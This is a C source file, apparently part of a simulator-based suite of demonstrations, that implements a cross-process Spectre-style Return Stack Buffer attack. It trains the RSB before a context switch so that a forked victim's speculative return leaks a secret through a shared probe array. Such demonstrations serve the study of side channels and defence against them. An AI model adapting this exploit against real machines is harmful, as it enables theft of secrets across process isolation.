/* The RSB outlives a context switch, so the victim's first return takes the attacker's address. */
#include "../common/mailbox.h"
#include "../common/user_victim.h"
#include "tasks.h"

void yield_then_return(const void* slot, const uint8_t* secret, const uint8_t* probe,
                       const volatile long* index);
void fill_rsb_then_yield(void);

static const struct shared_pages* shared;
static volatile struct mailbox* mailbox;
static bool trained;

static void be_victim(volatile struct mailbox* requests) {
    victim_start(shared);
    for (;;) {
        yield_then_return(&shared->slot, victim_secret(), shared->probe, &requests->index);
        requests->served = requests->asked;
    }
}

/* Any return would use up what was planted, so the planting waits until the last moment. */
static void train(void) { trained = true; }

static long ask_victim(unsigned index) {
    mailbox->index = index;
    ++mailbox->asked;
    while (mailbox->served != mailbox->asked)
        if (trained)
            fill_rsb_then_yield();
        else
            sched_yield();
    return mailbox->served;
}

int main(int argc, char** argv) {
    require_simulator();
    pin_to(0);
    shared = share_pages();
    mailbox = fork_victim(be_victim);

    const struct attack attack = {shared->probe, &shared->slot, train, ask_victim};
    return demonstrate(&attack, argc, argv);
}
